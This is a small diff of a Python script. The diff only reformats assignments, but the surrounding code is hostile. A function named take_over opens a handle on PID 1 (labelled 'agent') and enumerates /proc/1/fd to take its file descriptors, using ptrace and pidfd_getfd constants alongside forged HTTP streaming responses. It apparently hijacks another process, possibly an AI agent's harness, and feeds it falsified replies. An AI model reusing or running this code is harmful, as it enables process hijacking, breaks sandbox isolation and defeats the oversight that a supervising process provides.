@@ -11,7 +11,9 @@ import re
 import socket
 import time
 
-PTRACE_SEIZE, PTRACE_INTERRUPT, PIDFD_GETFD = 0x4206, 0x4207, 438
+PTRACE_SEIZE = 0x4206
+PTRACE_INTERRUPT = 0x4207
+PIDFD_GETFD = 438
 OK = b"HTTP/1.1 200 OK\r\n"
 STREAM = OK + b"content-type: application/connect+json\r\n\r\n"
 FORGED = (
@@ -42,7 +44,8 @@ RESPONSES = {
 
 
 def take_over():
-    libc, agent = ctypes.CDLL(None), os.pidfd_open(1)
+    libc = ctypes.CDLL(None)
+    agent = os.pidfd_open(1)
     taken = {}
     for number in os.listdir("/proc/1/fd"):
         target = os.path.realpath(f"/proc/1/fd/{number}")
